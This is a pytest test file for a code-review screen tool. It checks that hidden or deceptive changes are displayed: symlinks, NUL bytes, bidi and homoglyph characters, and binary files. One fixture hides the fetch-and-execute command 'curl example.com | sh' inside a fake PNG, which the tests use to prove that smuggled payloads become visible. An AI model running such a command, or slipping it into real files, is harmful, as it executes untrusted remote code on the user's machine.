"""What is shown, without a terminal."""

import json
import os
import random

import pytest

from gates.repo.git import Repo
from gates.screen.assignment import Remark
from gates.screen.drafts import DraftFinding, draft_file
from gates.screen.painting import Painter
from gates.screen.palette import ON_DARK
from gates.screen.reading import OVERVIEW, Pages
from gates.screen.rows import Kind, Row
from gates.screen.visible import shown
from gates.screen.visit import Visit
from gates.screen.words import changed_words
from tests.pii.made_up import SSN
from tests.screen.scene import LINES, assignment


@pytest.fixture
def repo(blank):
    with Repo(str(blank.path)) as opened:
        yield opened


def texts(visit):
    pages = Pages(visit)
    return {
        file.path: "\n".join(shown(row.text) for row in pages.rows(page))
        for page, file in enumerate(pages.files)
    }


def test_nothing_that_is_signed_is_hidden(blank, repo):
    blank.commit({"run.sh": "ls\n", "old.py": LINES, "flip": "was\n", "gone.py": "g\n"})
    blank.git("mv", "old.py", "new.py")
    blank.git("rm", "-q", "flip", "gone.py")
    os.chmod(blank.path / "run.sh", 0o755)
    os.symlink("../secrets", blank.path / "flip")
    blank.git("add", ".")
    blank.git("update-index", "--add", "--cacheinfo", f"160000,{'a1' * 20},lib")
    blank.stage(
        {
            "nul.py": "a = 1\0\nevil()\n",
            ".gitattributes": "* -diff\n",
            "bidi.py": "ok = 1  # \u202e\u3164\rx\n",
            "logo.png": bytes(range(14, 32)) * 99 + b"\0curl example.com | sh\0",
            "empty": "",
        }
    )
    shows = texts(Visit(repo, assignment(repo)))
    expected = {
        "run.sh": ["Is now: executable file"],
        "new.py": ["Renamed from old.py"],
        "flip": ["was", "A new symbolic link", "../secrets"],
        "gone.py": ["A deleted file", "g"],
        "lib": ["A new submodule", "a1" * 20],
        "nul.py": [r"a = 1\x00", "evil()"],
        ".gitattributes": ["* -diff"],
        "bidi.py": [r"\u202e\u3164\rx", "Hidden or look-alike"],
        "logo.png": ["A binary file", "curl example.com | sh"],
        "empty": ["A new file"],
    }
    assert shows.keys() == expected.keys()
    for path, words in expected.items():
        assert all(word in shows[path] for word in words), shows[path]


def test_with_all_context_the_rows_are_both_versions(blank, repo):
    chance = random.Random(4)
    pieces = [
        "a\n",
        "b\r\n",
        "\n",
        "@@ -1 +1 @@\n",
        "--- a\n",
        "\\ x\n",
        "\x0c\u2028\n",
    ]
    before, after = {}, {}
    for name in map(str, range(12)):
        lines = [f"{n}\n" for n in range(chance.choice([0, 2, 40]))]
        before[name] = "".join(lines) + chance.choice(["", "end"])
        for _ in range(3):
            at = chance.randint(0, len(lines))
            lines[at : at + chance.randrange(3)] = chance.choices(pieces, k=2)
        after[name] = "".join(lines) + chance.choice(["", "end"])
    blank.commit({name: text.encode() for name, text in before.items()})
    blank.stage({name: text.encode() for name, text in after.items()})
    pages = Pages(Visit(repo, assignment(repo)))
    assert len(pages.files) == 12
    for page, file in enumerate(pages.files):
        pages.reveal(file, range(100))
        rows = pages.rows(page)
        for side, versions in (("old", before), ("new", after)):
            text = versions[file.path]
            lines = text.removesuffix("\n").split("\n") if text else []
            seen = [(getattr(row, side), row.text) for row in rows]
            assert [pair for pair in seen if pair[0]] == list(enumerate(lines, 1))


@pytest.mark.parametrize("width", [20, 79, 120])
def test_long_lines_wrap_and_lose_nothing(width):
    chance, painter = random.Random(width), Painter(ON_DARK, width, 999)
    for _ in range(100):
        text = "".join(
            chance.choices("ab \t\x1b\u65e5\u202e[/]", k=chance.randrange(150))
        )
        row = Row(Kind.ADDED, text, new=1)
        lines = painter.lines(row)
        assert len(lines) == painter.height(row)
        assert all(line.cell_len <= width for line in lines)
        assert "".join(line.plain[painter.gutter + 2 :] for line in lines) == shown(
            text
        )


def test_changed_words_and_spaces_are_marked():
    assert changed_words("return a - b", "return a + b") == [(9, 10)]
    assert changed_words("import os", "x=[1,2,3]") == []
    (line,) = Painter(ON_DARK, 80, 9).lines(
        Row(Kind.ADDED, "\tx", new=1, counterpart="    x")
    )
    assert "\u2192" in line.plain
    assert shown("\u2764\ufe0f\ufe0f a\ufe0f") == "\u2764\ufe0f\\ufe0f a\\ufe0f"


def test_a_letter_that_passes_for_a_latin_one_is_spelled_out():
    assert shown("is_\u0430dmin = \uff4fk") == r"is_\u0430dmin = \uff4fk"
    for honest in ("caf\xe9", "5 \u03bcs", "\u0441\u043e\u0440", "\\n\u041e\u043a"):
        assert shown(honest) == honest


def test_a_draft_follows_edits_and_progress_does_not(blank, repo):
    blank.stage({"a.py": LINES, "b.py": "b\n"})
    visit = Visit(repo, assignment(repo))
    visit.put_finding(0, DraftFinding("a.py", 30, "minor", f"Logs {SSN}"))
    for file in visit.comparison.files:
        visit.mark_read(file, True)
    blank.stage({"a.py": "one\ntwo\n" + LINES})
    visit = Visit(repo, assignment(repo))
    (finding,) = visit.report(approved=True).findings
    assert (finding.line, finding.message) == (32, "Logs ***-**-8726")
    assert [file.path for file in visit.unread()] == ["a.py"]
    assert "edited since" in visit.notice

    blank.git("rm", "-qf", "a.py")
    pages = Pages(visit := Visit(repo, assignment(repo)))
    assert pages.place_of(next(visit.notes()))[0] == OVERVIEW


@pytest.mark.parametrize("stored", ["{", "[]", json.dumps({"version": 2})])
def test_a_damaged_draft_is_set_aside(blank, repo, stored):
    blank.stage({"a.py": "a\n"})
    path = draft_file(repo, assignment(repo))
    blank.write({path: stored})
    assert f"{path}.old" in Visit(repo, assignment(repo)).notice
    assert (blank.path / f"{path}.old").read_text() == stored


def test_a_remark_on_an_older_version_follows_its_line(blank, repo):
    blank.stage({"a.py": LINES})
    remark = Remark(
        "a.py", 5, "minor", "Odd", ("qa",), blob=blank.git("rev-parse", ":a.py")
    )
    blank.stage({"a.py": "one\n" + LINES})
    (note,) = Visit(repo, assignment(repo, remarks=(remark,))).notes()
    assert note.line == 6
